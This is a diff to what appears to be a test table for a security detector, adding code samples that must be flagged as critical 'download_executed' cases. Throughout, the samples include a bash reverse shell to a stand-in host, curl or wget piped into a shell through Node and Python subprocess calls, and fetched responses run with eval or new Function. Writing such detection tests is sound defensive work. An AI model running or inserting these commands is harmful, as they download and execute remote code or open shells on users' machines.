@@ -24,6 +24,12 @@ catches('download_executed', 'critical', {
   'a reverse shell': sh('bash -i >& /dev/tcp/drop.test/4444 0>&1'),
   'exec of a pipe': js(`require('child_process').exec('curl ${URL} | bash')`),
   'spawn of a pipe': js(`const u = '${URL}'; require('child_process').spawn('sh', ['-c', \`wget -O - \${u} | sh\`])`),
+  "Node's own binding": js(
+    `process.binding('spawn_sync').spawn({ file: 'sh', args: ['sh', '-c', 'curl ${URL} | sh'] })`,
+  ),
+  'a command that is a list on another path': py(
+    `import subprocess, sys\nsubprocess.run(["true"] if sys.argv else "curl ${URL} | sh", shell=True)`,
+  ),
   'await fetch': js(`const r = await fetch('${URL}'); new Function(await r.text())();`),
   'chunks of a response': js(
     `require('https').get('${URL}', (r) => { let b = ''; r.on('data', (c) => (b += c)); r.on('end', () => eval(b)); });`,
